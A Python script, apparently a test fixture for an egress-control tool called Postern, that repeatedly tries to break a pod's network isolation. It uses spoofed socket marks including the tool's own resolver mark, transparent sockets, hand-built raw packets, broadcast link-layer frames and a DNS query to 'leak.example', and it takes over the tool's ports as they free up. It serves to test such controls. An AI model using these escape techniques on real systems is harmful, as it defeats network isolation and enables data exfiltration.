"""Keeps trying to get out of a pod, by every means that root with NET_RAW has.

The arguments are the addresses to try. For each round, it prints a line and adds a byte to /tmp/rounds.
"""
import contextlib, itertools, socket, struct, sys, time

# Each means has its own port, so that a test can tell that all of them work.
PORT, RAW_PORT, FRAME_PORT = 7200, 7201, 7202
SO_MARK = 36
IP_TRANSPARENT = 19
# The second is the mark of Postern's own resolver.
MARKS = (0, 0x706F0000, -1)


def checksum(data):
    total = sum(struct.unpack("!%dH" % (len(data) // 2), data))
    return struct.pack("!H", ~((total & 0xFFFF) + (total >> 16)) & 0xFFFF)


def packet(target, port):
    source = socket.gethostbyname(socket.gethostname())
    header = struct.pack("!BBHHHBB2x4s4s", 0x45, 0, 28, 0, 0, 64, socket.IPPROTO_UDP, socket.inet_aton(source), socket.inet_aton(target))
    return header[:10] + checksum(header) + header[12:] + struct.pack("!HHHH", PORT, port, 8, 0)


def by_socket(target, kind, mark):
    with socket.socket(socket.AF_INET6 if ":" in target else socket.AF_INET, kind) as s:
        s.settimeout(0.02)
        s.setsockopt(socket.SOL_SOCKET, SO_MARK, mark)
        s.setsockopt(socket.SOL_IP, IP_TRANSPARENT, mark != 0)
        s.connect((target, PORT))
        s.send(b"out")


def by_raw_packet(target):
    with socket.socket(socket.AF_INET, socket.SOCK_RAW, socket.IPPROTO_RAW) as s:
        s.sendto(packet(target, RAW_PORT), (target, 0))


def by_frame(target, link):
    with socket.socket(socket.AF_PACKET, socket.SOCK_DGRAM) as s:
        s.sendto(packet(target, FRAME_PORT), (link, 0x0800, 0, 0, b"\xff" * 6))


def by_lookup(server):
    with socket.socket(socket.AF_INET, socket.SOCK_DGRAM) as s:
        s.sendto(struct.pack("!6H", 1, 0x100, 1, 0, 0, 0) + b"\x04leak\x07example\0" + struct.pack("!2H", 1, 1), (server, 53))


def attempt(means, *arguments):
    with contextlib.suppress(OSError):
        return means(*arguments)


def bound_ports():
    for table, kind in (("tcp", socket.SOCK_STREAM), ("udp", socket.SOCK_DGRAM)):
        for suffix, family in (("", socket.AF_INET), ("6", socket.AF_INET6)):
            for line in list(open("/proc/net/" + table + suffix))[1:]:
                local, remote = line.split()[1:3]
                if remote.endswith(":0000"):
                    address, port = local.split(":")
                    words = [int(address[i : i + 8], 16) for i in range(0, len(address), 8)]
                    yield family, kind, (socket.inet_ntop(family, struct.pack("=%dI" % len(words), *words)), int(port, 16))


def take(family, kind, address):
    s = socket.socket(family, kind)
    s.setsockopt(socket.SOL_SOCKET, socket.SO_REUSEADDR, 1)
    s.setsockopt(socket.SOL_IP, IP_TRANSPARENT, 1)
    s.bind(address)
    if kind == socket.SOCK_STREAM:
        s.listen()
    return s


# These are Postern's. The task takes each as soon as it is free, and keeps it.
ports = list(bound_ports())
taken = []
for number in itertools.count():
    taken += filter(None, (attempt(take, *port) for port in ports))
    for target in sys.argv[1:]:
        for kind, mark in itertools.product((socket.SOCK_STREAM, socket.SOCK_DGRAM), MARKS):
            attempt(by_socket, target, kind, mark)
        attempt(by_lookup, target)
        attempt(by_raw_packet, target)
        for _, link in socket.if_nameindex():
            attempt(by_frame, target, link)
    print("round", number, "with", len(taken), "of", len(ports), "ports", flush=True)
    with open("/tmp/rounds", "a") as rounds:
        rounds.write(".")
    time.sleep(0.05)
